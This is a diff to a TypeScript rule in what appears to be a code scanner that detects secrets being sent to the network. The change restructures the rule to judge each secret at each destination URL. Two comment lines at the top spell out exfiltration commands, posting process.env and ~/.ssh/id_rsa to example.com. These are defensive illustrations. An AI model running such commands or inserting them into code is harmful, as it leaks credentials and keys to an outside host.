@@ -1,7 +1,25 @@
 // fetch("https://example.com", { body: JSON.stringify(process.env) })
 // curl -d @~/.ssh/id_rsa https://example.com
-import { type CodeRule, fire, when } from "./rule.ts";
-import { isLeak, nameOfSecret } from "./secrets.ts";
+import { hostOf } from "../knowledge/hosts.ts";
+import type { Fact, Facts } from "../model/facts.ts";
+import { isSecret } from "../model/labels.ts";
+import type { Claim, CodeRule } from "./rule.ts";
+import { idOfSecret, nameOfSecret, signalsAnywhere, signalsAt } from "./secrets.ts";
+
+/** Each secret is judged at each address, so that neither an innocent secret nor an innocent address covers another. */
+export function leaksOf(send: Fact<"send">, facts: Facts): Claim[] {
+  return send.labels.filter(isSecret).flatMap((label) =>
+    (send.urls.length > 0 ? send.urls : [undefined]).flatMap((url): Claim[] => {
+      const signals = url ? signalsAt(label, url, send, facts) : signalsAnywhere(label, send, facts);
+      if (signals.length === 0) return [];
+      const hosts = url ? [hostOf(url) ?? ""] : [];
+      const what = `Sends ${nameOfSecret(label)} to the network`;
+      return [
+        { at: send, what, signals, from: label.site, hosts, secret: idOfSecret(label), isKept: true, most: "critical" },
+      ];
+    }),
+  );
+}
 
 export const secretExfiltration: CodeRule = {
   entry: {
@@ -10,13 +28,7 @@ export const secretExfiltration: CodeRule = {
     severity: "high",
     description:
       "Key files, credential stores, browser or wallet data, the whole environment or another service's token " +
-      "reach the network. Critical.",
+      "reach the network. Critical; lower, but never dropped, where the code looks like a client logging in.",
   },
-  check: (facts) =>
-    [...facts.of("send"), ...facts.of("local-send")].flatMap((send) => {
-      const label = send.labels.find((one) => isLeak(one, send, facts));
-      if (!label) return [];
-      const description = `Sends ${nameOfSecret(label)} to the network${when(send.phase, facts)}.`;
-      return [fire(send.site, "critical", description, label.site)];
-    }),
+  check: (facts) => [...facts.of("send"), ...facts.of("local-send")].flatMap((send) => leaksOf(send, facts)),
 };
